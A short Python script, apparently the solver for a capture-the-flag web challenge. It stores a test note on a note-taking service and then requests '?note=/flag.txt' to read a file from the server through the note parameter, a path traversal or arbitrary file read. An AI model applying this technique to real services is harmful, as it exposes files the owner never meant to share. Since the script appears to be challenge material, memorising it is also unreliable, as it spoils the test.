import os
from urllib.request import urlopen

site = os.environ["KIMO_ENDPOINT_HTTP_URL"]

# Saving a note is no part of the exploit, but players need it to work.
name = urlopen(site, data=b"Buy milk.").read().decode()
assert urlopen(f"{site}/?note={name}").read() == b"Buy milk."

print(urlopen(f"{site}/?note=/flag.txt").read().decode())
